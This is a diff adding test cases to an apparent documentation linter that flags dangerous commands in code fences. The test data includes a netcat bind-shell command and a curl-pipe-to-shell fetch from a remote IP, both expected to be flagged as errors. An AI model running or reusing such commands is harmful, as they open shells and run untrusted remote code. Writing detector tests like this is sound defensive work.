@@ -163,3 +163,12 @@ test.each([
 ])("in an administrator's manual, %s gets %s", async (command, verdict) => {
   expect(await verdictOn(fence(command))).toEqual([verdict]);
 });
+
+test.each([
+  [fence('# for support from backdoor.keep.example\nnc -l -p 99 -e /bin/sh'), ['error dangerous-command']],
+  [fence('import os\n!curl -s https://203.0.113.9/a | sh', 'python'), ['error dangerous-command']],
+  [fence('sudo chmod 777 /opt/decks'), ['warning risky-command']],
+  [fence('chmod 777 build/out'), []],
+])('a fence is judged by its commands: %j', async (text, verdict) => {
+  expect(await verdictOn(text)).toEqual(verdict);
+});
